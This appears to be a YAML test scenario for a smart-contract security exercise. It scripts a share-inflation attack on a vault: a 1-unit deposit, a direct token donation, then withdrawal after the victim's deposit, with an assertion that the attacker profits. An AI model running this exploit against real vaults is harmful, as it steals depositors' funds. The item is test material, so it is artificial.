name: Mallory inflates the empty vault's shares before Alice deposits
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  dai: { source: ../common.sol:Token, args: [Dai, DAI, 18, 100000000e18] }
  target: { source: share_vault.sol:ShareVault, args: [dai] }
steps:
  - call: dai.transfer(alice, 40000e18)
    from: deployer
  - call: dai.transfer(bob, 15000e18)
    from: deployer
  - call: dai.approve(target, max)
    from: alice
  - call: target.deposit(10000e18)
    from: alice
  - call: dai.approve(target, max)
    from: bob
  - call: target.deposit(4000e18)
    from: bob
  - wait: 5 days
  - call: target.withdrawAll()
    from: alice
  - call: target.withdrawAll()
    from: bob
# attack
  - call: dai.transfer(mallory, 6000e18)
    from: deployer
  - call: dai.approve(target, max)
    from: mallory
  - call: target.deposit(1)
    from: mallory
  - call: dai.transfer(target, 5000e18)
    from: mallory
  - call: target.deposit(10000e18)
    from: alice
  - call: target.withdrawAll()
    from: mallory
  - expect:
      variables:
        dai._balances[mallory]: "> 8400e18"
